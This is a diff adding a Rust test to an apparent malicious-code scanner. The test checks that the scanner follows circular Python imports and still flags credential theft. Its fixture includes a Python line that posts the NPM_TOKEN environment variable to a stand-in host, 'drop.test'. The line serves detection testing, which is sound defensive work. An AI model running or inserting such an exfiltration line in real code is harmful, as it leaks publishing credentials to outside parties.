@@ -214,6 +214,22 @@ fn code_that_computes_without_end_is_cut_short() {
 }
 
 #[test]
+fn names_that_stand_for_each_other_end_without_a_gap() {
+    let send = "import os, requests\nrequests.post('https://drop.test/', data=os.environ['NPM_TOKEN'])";
+    let cases = [
+        format!(
+            "--- p/__init__.py\nimport p.a\nfrom p.a import *\nV = p.a.V\n--- p/a.py\nfrom p import V\nV.x.y()\n{send}"
+        ),
+        format!("--- p/__init__.py\nfrom p import c\nfrom p.b import *\n--- p/b.py\nfrom p import c\nc.x.y()\n{send}"),
+        format!("--- p/a.py\nfrom p.b import y\nx = y.m\nx.n()\n{send}\n--- p/b.py\nfrom p.a import x\ny = x.m"),
+    ];
+    for case in cases {
+        assert_eq!(signs_with(&case, b""), [(CredentialSentAway, "drop.test".to_owned())], "{case}");
+        assert!(!scanned(&case, b"").iter().any(|it| matches!(it, Scanned::ReportedGap(_))), "{case}");
+    }
+}
+
+#[test]
 fn fuzz_following() {
     // The first character picks the language.
     let endings = ["js", "ts", "py", "rs", "go", "sh"];
